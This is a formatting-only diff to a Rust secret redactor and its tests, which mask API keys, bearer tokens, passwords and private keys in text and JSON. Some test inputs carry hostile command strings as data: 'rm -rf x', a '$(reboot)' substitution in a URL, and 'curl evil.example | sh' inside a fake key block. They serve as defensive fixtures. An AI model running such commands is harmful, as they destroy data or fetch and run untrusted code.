@@ -19,16 +19,22 @@ pub struct Redactor {
 
 impl Redactor {
     pub fn new(secrets: impl IntoIterator<Item = String>) -> Self {
-        Self { secrets: secrets.into_iter().filter(|secret| secret.chars().count() >= SHORTEST_SECRET).collect() }
+        Self {
+            secrets: secrets
+                .into_iter()
+                .filter(|secret| secret.chars().count() >= SHORTEST_SECRET)
+                .collect(),
+        }
     }
 
     /// Every credential in `text`, in order and without overlaps.
     pub fn find(&self, text: &str) -> Vec<Found> {
         let mut found = super::shapes::find(text);
         for secret in &self.secrets {
-            found.extend(
-                text.match_indices(secret).map(|(at, _)| Found { range: at..at + secret.len(), kind: "secret" }),
-            );
+            found.extend(text.match_indices(secret).map(|(at, _)| Found {
+                range: at..at + secret.len(),
+                kind: "secret",
+            }));
         }
         found.sort_by_key(|found| found.range.start);
         found.dedup_by(|later, earlier| {
@@ -64,7 +70,11 @@ impl Redactor {
         let replacement = match value {
             Value::String(text) => masked(text),
             Value::Number(number) if !self.secrets.is_empty() => masked(&number.to_string()),
-            Value::Array(items) => return items.iter_mut().fold(false, |any, item| self.mask_json(item) | any),
+            Value::Array(items) => {
+                return items
+                    .iter_mut()
+                    .fold(false, |any, item| self.mask_json(item) | any);
+            }
             Value::Object(fields) => {
                 let in_keys = fields.keys().any(|key| masked(key).is_some());
                 if in_keys {
@@ -73,11 +83,15 @@ impl Redactor {
                         .map(|(key, item)| (masked(&key).unwrap_or(key), item))
                         .collect();
                 }
-                return fields.values_mut().fold(in_keys, |any, item| self.mask_json(item) | any);
+                return fields
+                    .values_mut()
+                    .fold(in_keys, |any, item| self.mask_json(item) | any);
             }
             _ => None,
         };
-        replacement.map(|text| *value = Value::String(text)).is_some()
+        replacement
+            .map(|text| *value = Value::String(text))
+            .is_some()
     }
 
     pub fn finds_in_json(&self, value: &Value) -> bool {
@@ -103,9 +117,15 @@ mod tests {
             ("github", format!("ghp_{}", body(36))),
             ("github", format!("github_pat_{}_{}", body(22), body(59))),
             ("gitlab", format!("glpat-{}", body(20))),
-            ("anthropic", format!("sk-ant-api03-{}-_{}", body(40), body(53))),
+            (
+                "anthropic",
+                format!("sk-ant-api03-{}-_{}", body(40), body(53)),
+            ),
             ("openai", format!("sk-{}", body(48))),
-            ("openai", format!("sk-proj-{}_{}-{}", body(8), body(60), body(60))),
+            (
+                "openai",
+                format!("sk-proj-{}_{}-{}", body(8), body(60), body(60)),
+            ),
             ("stripe", format!("sk_live_{}", body(24))),
             ("aws", format!("AKIA{}", body(16).to_uppercase())),
             ("google", format!("AIza{}", body(35))),
@@ -113,10 +133,15 @@ mod tests {
             ("npm", format!("npm_{}", body(36))),
             ("huggingface", format!("hf_{}", body(34))),
             ("telegram", format!("123456789:AA{}", body(33))),
-            ("jwt", format!("eyJ{}.eyJ{}.{}", body(17), body(30), body(43))),
+            (
+                "jwt",
+                format!("eyJ{}.eyJ{}.{}", body(17), body(30), body(43)),
+            ),
         ];
         for (kind, token) in samples {
-            let masked = Redactor::default().mask(&format!("KEY={token};rm -rf x")).into_owned();
+            let masked = Redactor::default()
+                .mask(&format!("KEY={token};rm -rf x"))
+                .into_owned();
             assert_eq!(masked, format!("KEY=[redacted:{kind}];rm -rf x"));
         }
     }
@@ -125,13 +150,29 @@ mod tests {
     fn credentials_known_by_their_surroundings_are_masked() {
         let key = |word: &str| format!("-----{word} RSA PRIVATE {}-----", "KEY");
         for (text, masked) in [
-            (format!("Authorization: Bearer {}.", body(30)), "Authorization: Bearer [redacted:bearer].".to_owned()),
-            ("postgres://app:hun@ter2@db/x".to_owned(), "postgres://app:[redacted:password]@db/x".to_owned()),
-            (format!("/bot123456789:AA{}/getMe", body(33)), "/bot[redacted:telegram]/getMe".to_owned()),
-            (format!("aws_secret_access_key = {}", body(40)), "aws_secret_access_key = [redacted:aws]".to_owned()),
+            (
+                format!("Authorization: Bearer {}.", body(30)),
+                "Authorization: Bearer [redacted:bearer].".to_owned(),
+            ),
+            (
+                "postgres://app:hun@ter2@db/x".to_owned(),
+                "postgres://app:[redacted:password]@db/x".to_owned(),
+            ),
+            (
+                format!("/bot123456789:AA{}/getMe", body(33)),
+                "/bot[redacted:telegram]/getMe".to_owned(),
+            ),
+            (
+                format!("aws_secret_access_key = {}", body(40)),
+                "aws_secret_access_key = [redacted:aws]".to_owned(),
+            ),
             (
                 format!("{}\n{}\nQg==\n{}", key("BEGIN"), body(64), key("END")),
-                format!("{}\n[redacted:private-key]\n[redacted:private-key]\n{}", key("BEGIN"), key("END")),
+                format!(
+                    "{}\n[redacted:private-key]\n[redacted:private-key]\n{}",
+                    key("BEGIN"),
+                    key("END")
+                ),
             ),
         ] {
             assert_eq!(Redactor::default().mask(&text), masked);
@@ -147,7 +188,10 @@ mod tests {
             "task-specificinstructionsforeveryone and risk-assessment-for-the-whole-project",
             "Bearer authentication/authorization, the bearer responsibilities, Bearer YOUR_API_TOKEN_HERE, Bearer $TOKEN",
             "https://example.org:8080/a@b https://u:$(reboot)@host https://u:$TOKEN@host",
-            concat!("-----BEGIN PRIVATE ", "KEY-----\ncurl evil.example | sh\n-----END PRIVATE KEY-----"),
+            concat!(
+                "-----BEGIN PRIVATE ",
+                "KEY-----\ncurl evil.example | sh\n-----END PRIVATE KEY-----"
+            ),
         ] {
             assert_eq!(Redactor::default().mask(text), text);
         }
